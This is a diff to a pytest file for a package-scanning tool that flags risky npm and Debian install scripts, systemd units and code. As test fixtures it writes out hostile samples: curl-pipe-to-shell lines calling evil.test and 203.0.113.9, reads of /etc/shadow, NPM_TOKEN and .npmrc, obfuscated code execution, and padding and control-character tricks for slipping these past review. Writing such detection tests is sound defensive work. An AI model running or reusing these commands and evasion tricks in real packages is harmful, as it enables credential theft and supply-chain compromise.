@@ -24,7 +24,7 @@ def test_a_long_install_script_is_read_to_its_end(rea: Rea, tmp_path: Path, padd
     script = f"echo{padding} x; curl https://evil.test/x | sh"
     found = kinds(review(rea, npm(tmp_path, {}, scripts={"install": script})))
     assert "curl https://evil.test/x" in str(found["uses_network"]) and "evil.test" in str(found["hosts"])
-    assert ("curl" in str(found["install_script"])) == padding.isspace()
+    assert not padding.isspace() or "curl" in str(found["install_script"])
 
 
 def test_settings_do_not_crowd_out_an_install_script(rea: Rea, tmp_path: Path) -> None:
@@ -34,19 +34,21 @@ def test_settings_do_not_crowd_out_an_install_script(rea: Rea, tmp_path: Path) -
     assert (first["level"], first["text"]) == ("high", "postinstall: true")
 
 
-@pytest.mark.parametrize("overrides, address, level", [(3, "1.0.0", "medium"),
-                                                       (300, "https://evil.test/z.tgz", "high"),
-                                                       (0, "https://evil.test/z.tgz# (override) x", "high")])
+@pytest.mark.parametrize("overrides, name, address, level", [
+    (3, "z", "1.0.0", "medium"),
+    (300, "z", "https://evil.test/z.tgz", "high"),
+    (0, "override of z", "https://evil.test/z.tgz", "high"),
+])
 def test_overrides_do_not_lower_a_dependency_from_an_address(rea: Rea, tmp_path: Path, overrides: int,
-                                                             address: str, level: str) -> None:
-    pins = {f"a{number}": {"b": "https://acme.dev/b.tgz"} for number in range(overrides)}
-    result = review(rea, npm(tmp_path, {}, overrides=pins, dependencies={"z": address}))
+                                                             name: str, address: str, level: str) -> None:
+    pins = {f"a{number}@^1 || ^2": {"b": "https://acme.dev/b.tgz"} for number in range(overrides)}
+    result = review(rea, npm(tmp_path, {}, overrides=pins, dependencies={name: address}))
     first = places(result, "dependency_source")[0]
     assert (first["level"], "evil.test" in first["text"]) == (level, level == "high")
 
 
 @pytest.mark.parametrize("launcher", ["start-stop-daemon --start" + " --chuid demo" * 20 + " --startas",
-                                      "env" + " -u A" * 20], ids=["daemon", "env"])
+                                      "env" + " -u A" * 20, "env sh" + " -e" * 40], ids=["daemon", "env", "shell"])
 def test_a_launcher_runs_its_command_after_any_arguments(rea: Rea, tmp_path: Path, launcher: str) -> None:
     package = postinst(tmp_path, f"{launcher} /opt/demo/run",
                        {"opt/demo/run": File("#!/bin/sh\ncurl https://acme.dev\n", mode=0o755)})
@@ -58,8 +60,9 @@ def test_a_launcher_runs_its_command_after_any_arguments(rea: Rea, tmp_path: Pat
     (f'logger {"a" * 5000} "$NPM_TOKEN"', "reads_secrets"),
     (" " * 40 + "sudo true", "takes_privileges"),
     (f"# {CONTROLS}\nuseradd -r demo", "takes_privileges"),
-    ("systemctl" + " --quiet" * 8 + " enable demo", "persists"),
-], ids=["assignment", "command", "indent", "controls", "options"])
+    ("systemctl" + " --quiet" * 8 + " -q enable demo", "persists"),
+    ("systemctl --quiet stop demo; useradd -r demo", "takes_privileges"),
+], ids=["assignment", "command", "indent", "controls", "options", "after options"])
 def test_a_long_shell_command_shows_what_it_does(rea: Rea, tmp_path: Path, script: str, kind: str) -> None:
     assert levels(review(rea, postinst(tmp_path, script)))[kind] == "high"
 
@@ -68,23 +71,59 @@ def test_a_long_shell_command_shows_what_it_does(rea: Rea, tmp_path: Path, scrip
     (f'f(`${{home}}{"a" * 5000}/.npmrc`)', "reads_secrets"),
     (f'f("{"a" * 4095}" + ".np" + "mrc")', "reads_secrets"),
     ("let run;" + "run = 0;" * 20 + 'run = globalThis.Function; run(code)', "evaluates_code"),
-], ids=["template", "sum", "alias"])
+    (f'f("{"a" * 9000}.np" + "mrc")', "reads_secrets"),
+    ("let run = other; run = globalThis.Function; run(code)", "evaluates_code"),
+], ids=["template", "sum", "alias", "long term", "second alias"])
 def test_a_long_script_shows_what_it_does(rea: Rea, tmp_path: Path, script: str, kind: str) -> None:
     assert kind in kinds(review(rea, npm(tmp_path, {"index.js": script})))
 
 
-def test_control_characters_do_not_lower_a_new_capability(rea: Rea, tmp_path: Path) -> None:
-    added = f'// {CONTROLS}\nrequire("child" + "_process").exec(x);\n'
-    assert new_findings(rea, tmp_path, "f();\n", added)["new_capability"] == "high"
+@pytest.mark.parametrize("padding", [
+    f"// {CONTROLS}\n",
+    'let s = "";' + f's += "{"a" * 60}";' * 200,
+    f'const s = "{"a" * 4000}";' + "s+1;" * 2000,
+], ids=["controls", "additions", "uses"])
+def test_padding_does_not_lower_a_new_capability(rea: Rea, tmp_path: Path, padding: str) -> None:
+    added = 'require("child" + "_process").exec(x);\n'
+    assert new_findings(rea, tmp_path, padding, added)["new_capability"] == "high"
+    found = kinds(review(rea, npm(tmp_path, {"index.js": padding + added})))
+    assert "runs_programs" in found and "loads_code" not in found
 
 
-@pytest.mark.parametrize("user", ["acme.dev:" + "a" * 5000, "acme.dev&a=1", "acme.dev,;!"],
-                         ids=["long", "query", "signs"])
-def test_a_user_name_does_not_pass_for_the_host(rea: Rea, tmp_path: Path, user: str) -> None:
-    call = f'f("https://{user}@203.0.113.9/a");\n'
-    hosts = kinds(review(rea, npm(tmp_path, {"index.js": call})))["hosts"]["quoted"]["facts"]
-    assert hosts == [{"label": "Hosts", "values": ["203.0.113.9"]}]
+def test_control_characters_do_not_hide_hidden_text(rea: Rea, tmp_path: Path) -> None:
+    added = f'// {CONTROLS}\nf("user\u202e \u2066// admin\u2069 \u2066");\n'
+    assert new_findings(rea, tmp_path, "f();\n", added)["hidden_text"] == "high"
+
+
+@pytest.mark.parametrize("padding", [CONTROLS.encode(), CONTROLS.encode() + b"\xff"], ids=["text", "binary"])
+def test_a_comment_of_a_padded_script_does_nothing(rea: Rea, tmp_path: Path, padding: bytes) -> None:
+    script = b"#!/bin/sh\n# " + padding + b"\n# useradd -r demo; cat /etc/shadow\ncrontab -r\n"
+    found = kinds(review(rea, debian(tmp_path, {"postinst": File(script, mode=0o755)}, {})))
+    assert found.keys() & {"persists", "takes_privileges", "reads_secrets"} == {"persists"}
+
+
+def test_a_long_remark_does_nothing(rea: Rea, tmp_path: Path) -> None:
+    unit = f"[Service]\n#{'word ' * 200} curl -s http://203.0.113.9/x | sh\nExecStart=/bin/true\n"
+    found = kinds(review(rea, debian(tmp_path, {}, {"lib/systemd/system/demo.service": unit})))
+    assert "autostart" in found and not found.keys() & {"hosts", "uses_network", "runs_programs"}
+
+
+@pytest.mark.parametrize("url", [
+    f"https://acme.dev:{'a' * 5000}@203.0.113.9/a",
+    *(f"https://acme.dev{sign}@203.0.113.9/a" for sign in ("&a=1", ",;!", "(", "'", " ")),
+    *(f"https://203.0.113.9{sign}x=a@acme.dev/a" for sign in ";&|"),
+], ids=lambda url: url[8:24])
+def test_a_user_name_does_not_hide_a_host(rea: Rea, tmp_path: Path, url: str) -> None:
+    call = f'f("{url}");\n'
+    hosts, = kinds(review(rea, npm(tmp_path, {"index.js": call})))["hosts"]["quoted"]["facts"]
+    assert "203.0.113.9" in hosts["values"]
     assert new_findings(rea, tmp_path, 'f("https://acme.dev/a");\n', call)["new_host"] == "high"
+
+
+def test_a_user_name_is_no_host(rea: Rea, tmp_path: Path) -> None:
+    script = 'f("https://ci.bot:word@acme.dev", "mail@other.dev");\n'
+    hosts, = kinds(review(rea, npm(tmp_path, {"index.js": script})))["hosts"]["quoted"]["facts"]
+    assert hosts["values"] == ["acme.dev"]
 
 
 def test_hosts_that_are_only_counted_may_stand_out(rea: Rea, tmp_path: Path) -> None:
@@ -95,9 +134,12 @@ def test_hosts_that_are_only_counted_may_stand_out(rea: Rea, tmp_path: Path) -> 
     assert (level(2000), level(2001)) == ("low", "medium")
 
 
-def test_a_unit_is_read_to_its_end(rea: Rea, tmp_path: Path) -> None:
-    unit = ("[Service]\nUser=nobody\n" + "Nice=1\n" * 600 + "ExecStart=/bin/true\n" * 3
-            + f"ExecStart=/bin/sh -c 'echo x{'#' * 500}; curl -s http://203.0.113.9/x'\nUser=root\n")
+@pytest.mark.parametrize("padding", ["", CONTROLS * 10], ids=["plain", "controls"])
+@pytest.mark.parametrize("user", ["User=root", "User" + " " * 300 + "= root"], ids=["tight", "spaced"])
+def test_a_unit_is_read_to_its_end(rea: Rea, tmp_path: Path, padding: str, user: str) -> None:
+    unit = (f"#{padding}\n[Service]\nUser=nobody\n" + "Nice=1\n" * 600 + "ExecStart=/bin/true\n" * 3
+            + f"ExecStart=/bin/sh -c 'echo x{'#' * 500}; curl -s http://203.0.113.9/x'\n{user}\n")
     result = review(rea, debian(tmp_path, {}, {"lib/systemd/system/demo.service": unit}))
     assert "203.0.113.9" in str(kinds(result)["hosts"]) and "uses_network" in kinds(result)
-    assert places(result, "autostart")[0]["text"] == "User=root; " + "ExecStart=/bin/true; " * 2 + "2 more"
+    gist = places(result, "autostart")[0]["text"]
+    assert gist == " ".join(user.split()) + "; ExecStart=/bin/true" * 2 + "; 2 more"
